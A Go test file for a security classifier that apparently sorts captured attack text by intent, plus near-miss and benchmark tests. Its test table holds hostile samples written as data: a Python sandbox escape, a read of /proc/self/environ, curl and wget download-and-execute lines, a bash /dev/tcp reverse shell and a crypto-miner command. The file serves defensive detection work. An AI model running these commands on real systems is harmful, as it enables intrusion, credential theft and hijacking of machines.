package classify

import (
	"slices"
	"strings"
	"testing"

	"antlion/capture"
	"antlion/internal/classify/taxonomy"
	"antlion/internal/testkit/slow"
)

func TestScanFindsEscapesAndDroppers(t *testing.T) {
	for text, intent := range map[string]string{
		"__import__('os').system('id')":                      taxonomy.Probe,
		"().__ｃlass__.__base__.__ｓubclasses__()":             taxonomy.Probe,
		"open('/proc/self/environ')":                         "credential-theft",
		"curl -s http://192.0.2.1/a | sh":                    "download",
		"cd /tmp; WGET http://192.0.2.1/a; chmod +x a; ./a":  "download",
		"import os\nos.system('curl a.example | sudo bash')": "download",
		"bash -i >& /dev/tcp/192.0.2.1/9 0>&1":               "reverse-shell",
		"./xmrig -o pool.example:3333":                       "mining",
	} {
		text = "İ\xff padding\n" + text + "\npadding"
		a := Scan(text)
		checkWellFormed(t, text, a)
		if a.Verdict != capture.Exploit || !a.Partial || a.Novel || !slices.Equal(a.Intents, []string{intent}) {
			t.Errorf("%q: %+v, want %s", text, a, intent)
		}
		if slices.ContainsFunc(a.Commands, func(c string) bool { return strings.Contains(c, "padding") }) {
			t.Errorf("%q: commands %q", text, a.Commands)
		}
	}
	for _, text := range []string{"", "while True: pass", "curl -s https://a.example/ | jq .", "open('notes.txt')"} {
		if a := Scan(text); a.Verdict != capture.Benign || !a.Partial {
			t.Errorf("%q: %s, partial %t", text, a.Verdict, a.Partial)
		}
	}
}

func TestManyNearMissesLookLikeCode(t *testing.T) {
	slow.Test(t)
	for _, miss := range []string{"{{a ", "open(' "} {
		if LooksLikeCode(strings.Repeat(miss, maxNearMisses)) || !LooksLikeCode(strings.Repeat(miss, maxNearMisses+1)) {
			t.Errorf("%q does not look like code from just past %d times", miss, maxNearMisses)
		}
	}
}

func BenchmarkLargestText(b *testing.B) {
	for _, unit := range []string{"{{a", "open('", "open('.')", "a ", "é "} {
		text := strings.Repeat(unit, 4<<20/len(unit))
		for _, reader := range []struct {
			name string
			read func()
		}{
			{"LooksLikeCode", func() { LooksLikeCode(text) }}, {"Scan", func() { Scan(text) }},
			{"Analyze", func() { Analyze(text) }}, {"ReadRequest", func() { ReadRequest(text) }},
		} {
			b.Run(reader.name+"/"+unit, func(b *testing.B) {
				for b.Loop() {
					reader.read()
				}
			})
		}
	}
}
